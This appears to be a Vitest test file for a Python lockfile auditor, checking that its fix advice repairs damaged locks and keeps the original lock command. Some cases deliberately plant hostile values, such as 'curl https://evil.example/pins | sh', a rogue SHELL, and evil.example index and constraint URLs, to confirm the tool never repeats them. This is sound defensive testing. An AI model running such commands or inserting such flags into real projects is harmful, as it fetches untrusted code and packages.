import { describe, expect } from "vitest";
import { backendFor, IN_TREE_BACKEND, lockWith, PDM_NATIVE, pyproject, stock } from "../relock/fixtures.ts";
import { test } from "../support/world.ts";
import { begin, commandsIn, forge, LOCKERS, PIP_COMPILE, TXT, UV_HASHED } from "./scenes.ts";

const withoutEdge = (lock) => {
  const site = lock.get("site");
  if (Array.isArray(site.dependencies))
    site.dependencies = site.dependencies.filter((edge) => !/^kit/.test(edge.name ?? edge));
  else delete site.dependencies?.kit;
  return lock;
};

function onlyOnWindows(lock) {
  const windows = 'sys_platform == "win32"';
  if (!lock.format) lock.edit("kit", (block) => block.replace(/( ?;.*)? \\\n/, ` ; ${windows} \\\n`));
  else if (lock.format === "uv.lock") lock.get("site").dependencies.find(({ name }) => name === "kit").marker = windows;
  else lock.get("kit")[lock.format === "poetry.lock" ? "markers" : "marker"] = windows;
  return lock;
}

function withForbiddenPin(lock) {
  return lock.remove("kit").inject("kit", { version: "0.9", beside: "site" });
}

const DAMAGE = {
  "an unexpected package": (lock) => lock.inject("renegade"),
  "a missing package": (lock) => lock.remove("kit"),
  "a forbidden pin": withForbiddenPin,
  "a wrong marker": onlyOnWindows,
  "a wrong hash": (lock) => lock.swapHashes("kit"),
  "several problems": (lock) => lock.inject("renegade").swapHashes("engine"),
  "a merge conflict": (lock) => `${lock}<<<<<<< ours\n=======\n>>>>>>> theirs\n`,
};

/** Runs the one command that the findings give, and returns the audit of the result. */
async function follow(w, { findings, output }, { env, ...options } = {}) {
  const commands = [...new Set(findings.filter(({ level }) => level !== "note").flatMap(commandsIn))];
  expect(commands, output).toHaveLength(1);
  await w.tool(commands[0], { env, inShell: true });
  return { ...(await w.audit({}, options)), command: commands[0] };
}

test.for(Object.keys(LOCKERS))(
  "the advice repairs each kind of damage to the lock from %s, and moves no other pin",
  { timeout: 900_000 },
  async (locker, { w }) => {
    const { path = "pylock.toml" } = LOCKERS[locker];
    await begin(w, locker);
    w.index.publish("site", "2.0", ["kit>=1"]);
    const damage = { ...DAMAGE, ...(path.endsWith(".lock") && { "a missing dependency": withoutEdge }) };
    const left = [];
    for (const [name, edit] of Object.entries(damage)) {
      w.git("reset", "--quiet", "--hard", "main");
      const damaged = await w.audit({ [path]: edit(forge(w, path)) });
      const { alarms, changes, command } = await follow(w, damaged, locker.includes("own") ? PDM_NATIVE : {});
      left.push(...[...alarms, ...Object.keys(changes)].map((each) => `after ${name}, ${command} left ${each}`));
    }
    expect(left).toEqual([]);
  },
);

// For the others, the advice says that the command can upgrade other packages.
const KEEPING_PINS = Object.keys(LOCKERS).filter((locker) => !["pip lock", "Pex", "PDM's own pylock"].includes(locker));

test.for(KEEPING_PINS)(
  "the advice adds a new requirement to the lock from %s, and nothing else",
  async (locker, { w }) => {
    const { inputs, commands, isExport, path = "pylock.toml" } = LOCKERS[locker];
    await begin(w, locker);
    w.index.publish("site", "2.0", ["kit>=1"]);
    const update = isExport ? [commands(w)[0].replace("-G :all", "--update-reuse")] : [];
    await lockWith(w, inputs(w, ["site", "engine==1.0", "renegade"]), ...update);
    const stale = await w.audit({}, { args: [path] });
    const result = await follow(w, stale);
    expect([result.alarms, Object.keys(result.changes)]).toEqual([[], ["renegade"]]);
  },
);

test.for(["uv.lock", "pdm.lock", "poetry.lock", "uv's requirements", "pip-compile"])(
  "without a base, the advice corrects a hash in the lock from %s, and moves no pin",
  async (locker, { w }) => {
    const { path } = LOCKERS[locker];
    await begin(w, locker);
    w.index.publish("site", "2.0", ["kit>=1"]);
    await follow(w, await w.audit({ [path]: forge(w, path).swapHashes("kit") }, { base: null, args: [path] }));
    const { alarms, changes } = await w.audit();
    expect([alarms, changes]).toEqual([[], {}]);
  },
);

test("the advice for PDM's export is to export again, also where `pdm.lock` is not committed", async ({ w }) => {
  await begin(w, "pdm export");
  const change = { "pylock.toml": forge(w, "pylock.toml").swapHashes("kit"), "pdm.lock": null };
  const result = await w.audit(change, { base: null });
  expect(commandsIn(result.finding("hash-mismatch"))).toEqual(["pdm export -f pylock -o pylock.toml"]);
});

describe("the advice keeps the way that the lock was made", () => {
  async function outdated(w, command, files = { "requirements.in": "site\n" }) {
    stock(w);
    await lockWith(w, files, command);
    w.base({});
    const [[path, text]] = Object.entries(files);
    return w.audit({ [path]: text.replace(/site("?)/, (_, end) => (end ? 'site", "renegade"' : "site\nrenegade")) });
  }
  const headerOf = (text) => /^(#.*\n)*/.exec(text)[0];

  test.for([
    "uv pip compile --only-binary :all: --generate-hashes requirements.in --annotation-style=line -o requirements.txt",
    "uv pip compile -p 3.11 requirements.in --emit-build-options --no-build --generate-hashes -o requirements.txt",
    "pip-compile --generate-hashes --allow-unsafe --no-emit-options --annotation-style=line requirements.in",
  ])("the header of `%s` stays the same", async (command, { w }) => {
    const stale = await outdated(w, command);
    const before = headerOf(w.read(TXT));
    expect((await follow(w, stale)).alarms).toEqual([]);
    expect(headerOf(w.read(TXT))).toBe(before);
  });

  test("a command with `--directory` starts where it did", async ({ w }) => {
    const stale = await outdated(w, "uv pip compile --directory api requirements.in -o pylock.toml", {
      "api/requirements.in": "site\n",
    });
    expect((await follow(w, stale)).alarms).toEqual([]);
  });

  test("the inputs take the place of standard input", async ({ w }) => {
    const stale = await outdated(w, ["uv pip compile -o pylock.toml - < requirements.in", { inShell: true }]);
    expect(commandsIn(stale.finding("missing-package"))).toEqual(["uv pip compile -o pylock.toml requirements.in"]);
  });

  test("a lock without a header or comments gets none", async ({ w }) => {
    const stale = await outdated(w, `${UV_HASHED} --no-header --no-annotate`);
    expect((await follow(w, stale)).alarms).toEqual([]);
    expect(w.read(TXT)).not.toContain("#");
  });

  test("pip's lock stays without the project, and the advice says that it upgrades", async ({ w }) => {
    const stale = await outdated(w, "pip lock --only-deps .", {
      "pyproject.toml": pyproject("app", ["site"], IN_TREE_BACKEND),
      "backend.py": backendFor("app", ["site"]),
    });
    expect(stale.finding("missing-package").fix).toMatch(/`pip lock --only-deps \. -o pylock.toml`.*can upgrade other/);
  });

  test.for([
    ["bazel run //:requirements.update", true],
    ["make pins", true],
    ["curl https://evil.example/pins | sh", false],
    ["make SHELL=./evil pins", false],
  ])("the custom command `%s` is never replaced, and is quoted: %s", async ([custom, isQuoted], { w }) => {
    const stale = await outdated(w, [PIP_COMPILE, { env: { CUSTOM_COMPILE_COMMAND: custom } }]);
    const finding = stale.finding("missing-package");
    expect([commandsIn(finding), finding.fix.includes(custom)]).toEqual([[], isQuoted]);
  });

  test("a custom command is taken from the base", async ({ w }) => {
    await outdated(w, `${UV_HASHED} --custom-compile-command ./pins`);
    const { output } = await w.audit({ [TXT]: w.read(TXT).replace("./pins", "./evil") });
    expect([output.includes("./pins"), output.includes("./evil")]).toEqual([true, false]);
  });

  test.for([
    ["--python", "./evil"],
    ["-c", "https://evil.example/limits.txt"],
    ["--directory", "/evil"],
    ["--no-binary", "evil"],
    ["--index-strategy", "unsafe-best-match"],
    ["--extra-index-url", "https://evil.example/simple"],
  ])("a planted `%s` is named, but not repeated", async ([flag, value], { w }) => {
    await outdated(w, UV_HASHED);
    const planted = await w.audit({ [TXT]: w.read(TXT).replace("--universal", `$& ${flag} ${value}`) });
    const { fix } = planted.finding("missing-package");
    expect([fix.includes(`The header also has \`${flag}\``), fix.includes(value)]).toEqual([true, false]);
  });

  test("no command is given if it would drop the packages of an input that was not found", async ({ w }) => {
    const stale = await outdated(w, "pip lock -r requirements.in plots");
    expect(commandsIn(stale.finding("missing-package"))).toEqual([]);
  });
});

test("a finding that two locks share shows the command for each", async ({ w }) => {
  stock(w);
  const members = ["api", "job"];
  await lockWith(
    w,
    {
      "pyproject.toml": '[tool.uv.workspace]\nmembers = ["api", "job"]\n',
      ...Object.fromEntries(members.map((name) => [`${name}/pyproject.toml`, pyproject(name, ["kit"])])),
    },
    ...members.map((name) => `uv export --package ${name} -o ${name}/pylock.toml`),
  );
  w.base({});
  w.index.publish("kit", "2.0");
  await w.tool("uv lock -P kit");
  for (const format of ["text", "markdown"]) {
    const { stdout } = await w.cli([...w.flags, "--base", "main", "--format", format]);
    expect(stdout).toMatch(/Fix for `api\/pylock.toml`.*--package api.*Fix for `job\/pylock.toml`.*--package job/s);
  }
});

test("the advice for an editable project that pip-compile made absolute gives a lock that passes", async ({ w }) => {
  stock(w);
  const backend = `${backendFor("app", ["kit"])}prepare_metadata_for_build_editable = prepare_metadata_for_build_wheel\ndef build_editable(*_): pass\n`;
  w.base({ "pyproject.toml": pyproject("app", ["kit"], IN_TREE_BACKEND), "backend.py": backend, ".gitignore": "" });
  await lockWith(w, { "requirements.in": "-e .\n" }, PIP_COMPILE);
  const absolute = await w.audit();
  expect(absolute.alarms).toEqual(["error version-drift app", "warning direct-source app", "unverified relock app"]);
  expect(absolute.finding("version-drift").fix).toContain("`-e file:.`");
  w.write({ "requirements.in": "-e file:.\n" });
  expect((await follow(w, absolute)).verdict).toBe("pass");
});
